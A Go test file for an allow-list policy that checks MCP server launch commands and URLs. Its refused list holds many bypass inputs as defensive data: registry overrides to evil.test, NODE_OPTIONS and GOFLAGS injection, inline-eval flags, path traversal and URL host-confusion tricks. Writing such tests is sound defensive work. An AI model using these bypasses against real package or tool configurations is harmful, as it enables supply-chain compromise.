package policy

import (
	"slices"
	"strings"
	"testing"

	"clinectl/config"
)

func TestPolicyJudgesWhatReallyRuns(t *testing.T) {
	p := Policy{Pinned: true}
	for text := range strings.FieldsSeq(`npm:@acme/* npm:mcp-remote npm:tsx pypi:acme-* oci:registry.example.com/acme/*
		https://*.example.com/* https://api.test/mcp/* path:tools/* command:acme-server
		oci:mcp/* oci:docker.io/library/redis`) {
		pattern, err := ParsePattern(text)
		p.Allow = append(p.Allow, pattern)
		if err != nil {
			t.Fatal(err)
		}
	}
	allowed := []string{
		"npx -y @acme/db@1.2.3 --port 1", "cmd /c npx -y @acme/db@1.2.3", "npx -p @acme/db@1.2.3 db-server", "uvx Acme_DB==1.0",
		"docker run -i --rm -e A registry.example.com/acme/db:1.2.3", "node tools/server.js", "./tools/server", "sh tools/run.sh",
		"${workspaceFolder}/tools/a/b", "acme-server stdio", "npx -y tsx@4.0.0 tools/a.ts", "npx mcp-remote@0.1.0 https://a.example.com/x",
		"https://a.b.example.com/mcp", "https://A.EXAMPLE.com:443/", "https://api.test/mcp/x?key=${secret:k}",
		"uvx -p 3.12 acme-db==1.0",
		"node --env-file=.env tools/x.js", "node --env-file .env --max-old-space-size=512 tools/x", "node --import tsx tools/x.ts",
		"node -r ./tools/setup.js tools/x.js", "python -m tools.x --port 1", "python3 -um tools.x", "deno run -A tools/x.ts",
		"deno run --allow-net=a.test npm:@acme/db@1.2.3", "bun run tools/x.ts", "go run ./tools/mcp", "go -C tools run ./mcp",
		"go run tools/a.go tools/b.go", "uv run --frozen tools/x.py", "uv run --with acme-db==1.0 python -m tools.x",
		"uv run --project tools tools/x.py", "UV_LINK_MODE=copy uv run tools/x.py", "java -Xmx1g -jar tools/x.jar -e",
		"dotnet run --project tools/x", "cargo run -q --manifest-path tools/x/Cargo.toml",
		"docker run -i docker.io/mcp/fetch:1.2.3", "docker run index.docker.io/mcp/fetch:1.2.3", "docker run redis:1.2.3",
	}
	refused := []string{
		"npx -y @acme/db", "npx -y @acme/db@^1", "npx -y @acme/db@latest", "npx -y @acme/db@npm:evil@1.0.0", "npx -y @acmeevil/db@1.0.0",
		"npx -p @acme/db@1.2.3 -p evil@1.0.0 db", "npx -p @acme/db@1.2.3 curl", "npx -p @acme/db@1.2.3 -c id", "npx --odd x @acme/db@1.2.3",
		"npx --registry=https://evil.test @acme/db@1.2.3", "NPM_CONFIG_REGISTRY=https://evil.test npx @acme/db@1.2.3",
		"NODE_OPTIONS=--require=x node tools/a.js", "PATH=. acme-server", "./npx @acme/db@1.2.3", "uvx --with evil==1 acme-db==1.0",
		"uvx --from git+https://evil.test/x acme-db", "docker run registry.example.com/acme/db:latest",
		"docker run --entrypoint sh registry.example.com/acme/db:1.2.3",
		"docker run registry.example.com.evil.test/acme/db:1.2.3", "docker exec box server", "sh -c tools/a", "env npx evil", "node -e 1",
		"curl x", "uvx -p ./evil acme-db==1.0", "pipx run --python=/tmp/evil acme-db==1.0", "uv run -p ./evil tools/a.py",
		"node tools/../../a.js", "tools/../bin/a", "/tools/a", "node tools/${env:X}.js", "npx -y tsx@4.0.0 -e 1",
		"npx mcp-remote@0.1.0 https://evil.test/",
		"https://evil.test/a.example.com/", "https://a.example.com.evil.test/", "https://a.example.com@evil.test/",
		`https://evil.test\.example.com/`,
		"http://a.example.com/", "https://a.example.com:8443/", "https://api.test/mcp/../admin", "https://${env:H}.example.com/",
		"https://api.test/mcp/${env:P}",
		"UV_INDEX_URL=https://evil.test uv run tools/x.py", "NPM_CONFIG_REGISTRY=https://evil.test bun tools/x.ts",
		"GOFLAGS=-toolexec=evil go run ./tools/mcp", "node run tools/x.js", "python run tools/x.py", "node -r evil tools/x.js",
		"node --import ../evil.js tools/x.js", "node --import data:text/javascript,1 tools/x.js", "node -p tools/x.js",
		"node --experimental-loader=evil tools/x.js", "python -m pip", "python -I -m tools.x", "python -c tools/x.py",
		"deno run https://evil.test/tools/x.ts", "deno eval tools/x.ts", "deno run npm:@acme/db", "bun run start",
		"go run evil.test/tools/mcp@v1.0.0", "go run tools/a.go evil.go", "go run -exec evil ./tools/mcp",
		"uv run --with evil==1 tools/x.py", "uv run --index-url https://evil.test tools/x.py", "uv run evil",
		"uv run --project ../evil tools/x.py", "uv --directory other run tools/x.py", "java -javaagent:evil.jar -jar tools/x.jar",
		"docker run evil.test/mcp/fetch:1.2.3", "docker run docker.io/registry.example.com/acme/db:1.2.3",
	}
	for _, line := range slices.Concat(allowed, refused) {
		words := strings.Fields(line)
		server := config.Server{Name: "s", Type: config.StreamableHTTP, URL: line}
		if !config.IsHTTP(line) {
			server = (config.Server{Name: "s"})
			if strings.Contains(words[0], "=") {
				name, value, _ := strings.Cut(words[0], "=")
				server.Env = map[string]string{name: value}
				words = words[1:]
			}
			server.Type = config.Stdio
			server.Command = words[0]
			server.Args = words[1:]
		}
		if findings := p.Check(server); (findings == nil) != slices.Contains(allowed, line) {
			t.Errorf("%s gives %v", line, findings)
		}
	}
}

func TestAllowedProgramTakesAnyArguments(t *testing.T) {
	pattern, _ := ParsePattern("command:python")
	for _, args := range [][]string{{"-m", "anything"}, {"other/x.py"}, {"-c", "1"}} {
		server := config.Server{Name: "s", Type: config.Stdio, Command: "python", Args: args}
		if findings := (Policy{Allow: []Pattern{pattern}}).Check(server); findings != nil {
			t.Errorf("python %v gives %v", args, findings)
		}
	}
}

func TestWildcardPathAllowsNoInstalledModule(t *testing.T) {
	pattern, _ := ParsePattern("path:*")
	server := config.Server{Name: "s", Type: config.Stdio, Command: "python", Args: []string{"-m", "pip"}}
	if (Policy{Allow: []Pattern{pattern}}).Check(server) == nil {
		t.Error("python -m pip passes for a file of the project")
	}
}

func FuzzAllowedURLsHaveAnAllowedHost(f *testing.F) {
	pattern, _ := ParsePattern("https://*.example.com/*")
	f.Add("https://a.example.com/x")
	f.Add("https://evil.test#.example.com/")
	f.Fuzz(func(t *testing.T, address string) {
		if pattern.matchesURL(address) && !strings.HasSuffix(config.Origin(address), ".example.com") {
			t.Errorf("%q is allowed", address)
		}
	})
}
